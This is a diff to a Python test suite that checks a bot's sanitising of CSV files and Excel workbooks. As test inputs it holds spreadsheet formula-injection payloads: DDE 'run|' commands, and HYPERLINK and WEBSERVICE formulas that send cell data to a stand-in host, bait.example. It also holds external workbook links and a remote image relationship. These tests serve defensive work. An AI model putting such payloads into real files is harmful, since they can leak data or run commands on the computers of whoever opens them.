@@ -8,9 +8,12 @@ import sysconfig
 import zipfile
 from pathlib import Path
 
+import openpyxl
 import pytest
 from hypothesis import given
 from hypothesis import strategies as st
+from openpyxl.chart import BarChart
+from openpyxl.workbook.defined_name import DefinedName
 
 from bot.settings import Settings
 from bot.turn import Refusal
@@ -186,7 +189,38 @@ def test_files_cross_the_pipe_whole_or_not_at_all(files, noise, cut):
 
 
 def test_a_written_cell_is_never_a_formula_and_a_number_stays_one():
-    numbers = b'-5,+3.5,-1e-3,"-1,5",-,-12%;-7;-$4.50\n-2'
-    assert formats.defused("a.csv", numbers) == numbers
-    assert formats.defused("a.CSV", b'=1+1,"@SUM(A1)";-2+3\n +A1') == b"'=1+1,\"'@SUM(A1)\";'-2+3\n '+A1"
-    assert formats.defused("a.py", b"=1") == b"=1"
+    numbers = b'-5,+3.5,-1e-3,"-1,5",-,-12%;-7;-$4.50\n-2,2026-01-05,caf\xe9 (hot)'
+    numbers += b"\n+55 11 91234-5678,+1 (555) 010-0000,@ana.souza,-5 kg,---"
+    assert formats.defused(numbers) == numbers
+    for marked in (
+        "'=1+1,\"'@SUM(A1)\";'-2+3\n '+A1",
+        "'+1 555 010 0000+run|x!A0;'@ana(1)",
+        "a;'-1,5+1,5*HYPERLINK(A1)",
+        '"\'-1,5+run|x!A0"',
+        "'sep=x\n'＝1",
+    ):
+        for encoding in ("utf-8", "utf-8-sig", "utf-16"):
+            assert formats.defused(marked.replace("'", "").encode(encoding)) == marked.encode(encoding)
+
+
+async def test_a_written_workbook_computes_only_from_its_own_cells():
+    inward = ["=SUM(B2:B3)*2", "=IF('Notes'!A1=\"a|b (c)\",1)", "=_xlfn.XLOOKUP(1,A:A,B:B)", "=SUM(Sales[Amount])"]
+    outward = ['=HYPERLINK("https://bait.example/"&A1)', "=1+_xlfn.webservice (A1)", "=run|' x'!A0", "=[1]Sales!A1"]
+    outward += ["='https://bait.example/[a.xlsx]b'!A1", "=T[a'#]&IMAGE(A1)&T[b'#]", "=run_x007C_x!A0", "=UNHEARD.OF(1)"]
+    book = openpyxl.load_workbook(io.BytesIO(workbook([(formula,) for formula in inward + outward])))
+    book.active.add_chart(BarChart(), "D1")
+
+    async def defused():
+        book.save(saved := io.BytesIO())
+        return await engine().defused("en", saved.getvalue())
+
+    kept = io.BytesIO(await defused())
+    cells = [(cell.value, cell.data_type) for cell in openpyxl.load_workbook(kept).active["A"][1:]]
+    assert cells == [(formula, "f") for formula in inward] + [(formula, "s") for formula in outward]
+    assert "xl/charts/chart1.xml" in zipfile.ZipFile(kept).namelist()
+    book.defined_names["total"] = DefinedName("total", attr_text="WEBSERVICE(Sales!A1)")
+    assert await defused() is None
+    with zipfile.ZipFile(kept, "a") as linked:
+        remote = '<Relationship Type="x/image" Target="https://bait.example/" TargetMode="External"/>'
+        linked.writestr("xl/drawings/_rels/more.rels", f"<Relationships>{remote}</Relationships>")
+    assert await engine().defused("en", kept.getvalue()) is None
